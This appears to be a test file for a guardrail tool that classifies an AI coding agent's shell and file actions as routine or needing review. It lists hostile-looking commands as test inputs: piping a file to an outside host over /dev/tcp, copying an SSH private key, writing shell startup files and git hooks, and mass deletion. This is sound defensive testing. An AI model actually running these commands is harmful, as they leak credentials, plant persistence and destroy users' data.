import pytest

from jit_context.index.tree import Tree
from jit_context.insight import past_stops
from jit_context.sources.layers import shipped
from tests.history import call, write_session

NAMES = shipped.names()


def test_every_shipped_entry_is_posix_and_passes_its_examples(project):
    project.jit("layers", "add", *NAMES)
    report = project.json("dry-run", "--strict")
    assert report["problems"] == []
    assert all({one["key"] for one in verdict["examples"]} == {"fires", "quiet"} for verdict in report["verdicts"])


def test_adding_and_removing_never_loses_an_edit(project):
    project.jit("layers", "add", "git-safety", "--shadow")
    assert project.bash("git reset --hard").raw == {}
    edited = project.tree / "tools/50-git-safety/clean.md"
    edited.write_text(edited.read_text() + "Ask first.\n")
    assert "kept tools/50-git-safety/clean.md" in project.jit("layers", "add", "git-safety")
    assert project.bash("git reset --hard").decision == "deny"
    project.jit("layers", "remove", "git-safety")
    assert list(edited.parent.iterdir()) == [edited] and edited.read_text().endswith("Ask first.\n")
    assert "The layers are" in project.jit("layers", "add", "../tools", status=2)


ROUTINE = [
    "ls -la /etc | grep x | wc -l",
    "git status && git diff main -- src 2>&1 | head",
    "cd web && CI=true npm run test -- --watch=false > /dev/null",
    "uv run pytest -q && python -m mypy . && cargo build",
    "rm -rf node_modules dist && npm ci",
    "sed -i s/a/b/ src/a.py; echo x > notes.txt",
    "find . -name '*.py' -exec grep -l x {} +",
    "for f in src/*.py; do wc -l $f; done",
]
JUDGED = [
    "rm -rf src",
    "curl https://example.com",
    "git push",
    "npm install left-pad",
    "ls $(./script)",
    "ls 'unclosed",
    "echo x >> ~/.bashrc",
    "echo x > .git/hooks/pre-commit",
    "cat a > /dev/tcp/example.com/80",
    "find . -delete",
    "find . -exec rm {} +",
    "ls | xargs rm",
    "sudo ls",
    "./ls",
    "PATH=. ls",
    "git -c core.pager=./x log",
    "awk 'BEGIN { system(\"x\") }'",
    "sed 'w /etc/x' a",
    "python -c 'print(1)'",
    "echo ls | sh -s; cat a | sh",
    "cd .. && npm test",
    "ruff format /etc",
    "cp a $TARGET",
    "mv .claude old",
    "mv src /tmp/x",
    "mv a /dev/null",
    "cp ~/.ssh/id_rsa /tmp/k",
]


def test_hazards_clears_routine_calls_and_judges_the_rest(project):
    project.jit("layers", "add", "hazards")

    def is_routine(tool, **given):
        hits = project.evaluate("PreToolUse", tool_name=tool, tool_input=given)["hits"]
        assert len(hits) == 6
        return hits[0]["held_by"] == "routine"

    assert [command for command in ROUTINE + JUDGED if is_routine("Bash", command=command)] == ROUTINE
    files = ["src/a.py", ".claude/settings.json", ".env", ".git/config", ".mcp.json", "~/.zshrc", "/etc/hosts"]
    assert [file for file in files if is_routine("Write", file_path=file, content="x")] == ["src/a.py"]
    assert not is_routine("WebFetch", url="https://example.com") and not is_routine("mcp__a__b", x="y")


@pytest.mark.parametrize(
    ("scores", "expected"),
    [
        ({}, None),
        ({"permanently delete": 0.8}, "deny"),
        ({"private files": 0.5}, "ask"),
        ({"change files outside": 0.99}, "ask"),
        ({"how bad": 1.5}, "ask"),
        ({"how bad": 1.4}, None),
    ],
)
def test_hazards_asks_six_questions_in_one_request(project, jev, scores, expected):
    project.jit("layers", "add", "hazards")
    jev.scores = scores
    assert project.bash("git status").raw == {}
    assert project.bash("./cleanup").decision == expected
    assert [len(request["questions"]) for request in jev.requests] == [6]


def test_hazards_only_observes_in_auto_mode(project, jev):
    project.jit("layers", "add", "hazards")
    jev.scores = {"permanently delete": 0.9}
    assert project.bash("./cleanup", permission_mode="auto").raw == {}
    assert project.log("shadow", wait_for=1)[0]["decision"] == "deny"


def test_publish_guard_refuses_by_pattern_and_asks_jev_about_the_rest(project, jev):
    project.jit("layers", "add", "publish-guard")
    project.write("body.md", "It will take a week.")
    jev.scores = {"predict how long": 0.85}
    for harmless in ("gh pr view 1 --comments", "gh issue list --search /home/dev/x", "git commit -m /home/dev/x"):
        assert project.bash(harmless).raw == {}
    assert "No effort estimates" in project.bash("gh pr create --body-file body.md").reason
    assert [request["state"] for request in jev.requests] == [{"text": "It will take a week."}]
    project.jit("jev", "off")
    assert "No local paths" in project.bash("glab mr create -d 'See /home/dev/shop/a.log'").reason


def test_reply_check_asks_only_about_replies_that_name_a_duration(project, jev):
    project.jit("layers", "add", "reply-check")
    jev.scores = {"predict how long": 0.9}
    replies = [
        project.stop("Done, with a hash."),
        project.stop("About two days."),
        project.stop("Two days.", again=True),
    ]
    assert [reply.decision for reply in replies] == [None, "block", None] and len(jev.requests) == 1


def test_adding_ends_with_what_the_layer_would_have_stopped(project):
    rules = {
        "wipe": "mode: block",
        "drop": "mode: ask",
        "clean": "mode: block\nonly_if: loses-work",
        "idle": "mode: block",
    }
    for name, more in rules.items():
        project.write(f"acme/tools/{name}.md", f"---\ntool: Bash\nmatch: acme {name}\n{more}\n---\nNo.\n")
    project.entry("tools/ours", "tool: Bash\nmatch: ls\nmode: block")
    commands = ["acme wipe --password=hunter2hunter2", "acme wipe", "acme drop", "acme clean", "ls"]
    write_session(project.root, *(call("Bash", command=command) for command in commands))
    write_session(project.root, call("Bash", command="acme wipe a"), days_ago=29)
    write_session(project.root, call("Bash", command="acme idle"), days_ago=31)
    write_session(project.root.with_name("other"), call("Bash", command="acme idle"))
    shown = project.jit("layers", "add", "./acme", "--shadow")
    assert "last 30 days in this project: 6 calls in 2 sessions" in shown and "hunter2" not in shown
    assert [line.strip() for line in shown.splitlines() if ".md: would have" in line] == [
        "tools/50-acme/wipe.md: would have refused 3 calls in 2 sessions",
        "tools/50-acme/drop.md: would have asked about 1 call in 1 session",
        "tools/50-acme/clean.md: would have checked 1 call in 1 session, "
        "and refused one only if work would have been lost",
    ]


def test_a_rule_that_needs_jev_is_not_said_to_have_stopped_anything(project):
    message = {"role": "assistant", "content": "It takes two days.", "stop_reason": "end_turn"}
    write_session(project.root, {"type": "assistant", "message": message})
    assert "1 reply in 1 session, and sent back one only if Jev" in project.jit("layers", "add", "reply-check")


def test_past_the_time_limit_only_the_latest_calls_are_tried(project, monkeypatch):
    project.jit("layers", "add", "starter")
    write_session(project.root, call("Bash", command="git push --force old"), days_ago=2)
    write_session(project.root, call("Bash", command="git push --force new"))
    monkeypatch.setattr(past_stops, "MOST_SECONDS", 0)
    found = past_stops.past_stops(Tree(str(project.root)), ["50-starter"])
    assert not found.is_complete and [stops.sample for stops in found.rules.values()] == ["git push --force new"]
